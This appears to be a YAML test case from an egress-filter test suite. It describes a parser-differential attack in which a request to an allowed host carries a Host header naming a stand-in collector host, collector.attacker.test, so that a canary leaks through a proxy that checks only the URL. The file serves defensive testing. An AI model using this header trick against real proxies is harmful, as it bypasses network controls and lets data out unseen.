schema: 1
title: A plain request's Host header differs from its URL
clause: proxy-fronting
evades: egress/other-site-named-inside-tls
technique: parser-differential
leans_on: [egress/host-not-on-the-list]
catches: >-
  A proxy that checks the URL, and passes the header on or dials by it.
attack:
  steps:
    - probe:
        - fetch:
            host: allowed
            by: plain
            data: "{canary}"
            headers: {Host: collector.attacker.test}
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - fetch: {host: allowed, data: "{canary}"}
  expect:
    - delivered: "{canary}"
